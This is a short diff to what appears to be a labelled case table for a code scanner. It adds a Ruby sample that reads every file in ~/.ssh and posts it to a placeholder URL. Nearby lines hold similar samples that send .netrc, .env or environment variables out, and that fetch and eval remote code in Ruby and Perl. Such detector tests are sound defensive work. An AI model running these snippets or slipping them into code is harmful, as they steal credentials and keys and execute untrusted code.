@@ -271,6 +271,7 @@ CASES = {
         (f"k = File.read(File.expand_path('~/.netrc'))\nNet::HTTP.post(URI('{OUT}'), k)", CREDENTIALS),
         (f"Net::HTTP.post_form(URI('{OUT}'), ENV.to_h)", CREDENTIALS),
         (f"def own(name)\n  File.read(name)\nend\nNet::HTTP.post(URI('{OUT}'), own('.env'))", CREDENTIALS),
+        (f"Dir['~/.ssh/*'].each do |f|\n  Net::HTTP.post(URI('{OUT}'), File.read(f))\nend", CREDENTIALS),
         (f"eval Net::HTTP.get(URI('{OUT}'))", RUNS),
     ],
     "perl": [(f"my $code = `curl -s {OUT}`;\neval $code;", RUNS)],
